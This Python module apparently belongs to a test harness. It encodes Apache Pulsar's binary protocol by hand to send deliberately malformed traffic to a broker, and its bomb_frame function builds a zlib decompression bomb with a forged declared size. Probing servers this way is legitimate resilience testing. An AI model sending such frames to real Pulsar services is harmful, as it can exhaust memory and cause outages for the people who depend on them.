"""Just enough of Pulsar's protocol to misbehave with it."""

import socket
import struct
import zlib

from harness.net import HOST

CONNECT, CONNECTED, PRODUCER, SEND, RECEIPT, SEND_ERROR = 2, 3, 5, 6, 7, 8
SUCCESS, ERROR, CLOSE_PRODUCER, PRODUCER_SUCCESS = 13, 14, 15, 17
_STRING, _ZLIB = 1, 2


def _varint(number):
    return bytes([number]) if number < 128 else bytes([number & 127 | 128]) + _varint(number >> 7)


def message(fields):
    """A Protobuf message from a map of field numbers to integers or bytes."""
    return b"".join(
        _varint(number << 3) + _varint(value)
        if isinstance(value, int)
        else _varint(number << 3 | 2) + _varint(len(value)) + value
        for number, value in fields.items()
    )


def sized(data):
    return struct.pack(">I", len(data)) + data


def frame(kind, fields, rest=b""):
    return sized(sized(message({1: kind, kind: message(fields)})) + rest)


def connect_frame(target=b""):
    return frame(CONNECT, {1: b"Pulsar-Java-v4.2.4", 4: 19, 6: target})


def producer_frame(topic, producer=0):
    """Its schema is STRING, so a payload is valid if it is UTF-8."""
    schema = message({1: b"", 3: b"", 4: _STRING})
    return frame(PRODUCER, {1: topic.encode(), 2: producer, 3: producer, 7: schema})


def send_frame(payload, producer=0, metadata=None):
    return frame(
        SEND, {1: producer, 2: 0}, sized(message({1: b"raw", 2: 0, 3: 0} | (metadata or {}))) + payload
    )


def bomb_frame(inflated_size, declared_size):
    packer = zlib.compressobj()
    packed = b"".join(packer.compress(b"\xff" * 2**20) for _ in range(inflated_size >> 20)) + packer.flush()
    return send_frame(packed, metadata={8: _ZLIB, 9: declared_size})


class Connection:
    def __init__(self, port):
        self.socket = socket.create_connection((HOST, port), timeout=300)
        self._reader = self.socket.makefile("rb")

    def __enter__(self):
        return self

    def __exit__(self, *_):
        self._reader.close()
        self.socket.close()

    def read(self):
        """The next command's type, or None at the end of the connection."""
        try:
            prefix = self._reader.read(4)
        except ConnectionResetError:
            return None
        return self._reader.read(struct.unpack(">I", prefix)[0])[5] if prefix else None

    def ask(self, request):
        self.socket.sendall(request)
        return self.read()

    def greet(self):
        assert self.ask(connect_frame()) == CONNECTED
        return self

    def produce_to(self, topic):
        assert self.greet().ask(producer_frame(topic)) == PRODUCER_SUCCESS
        return self
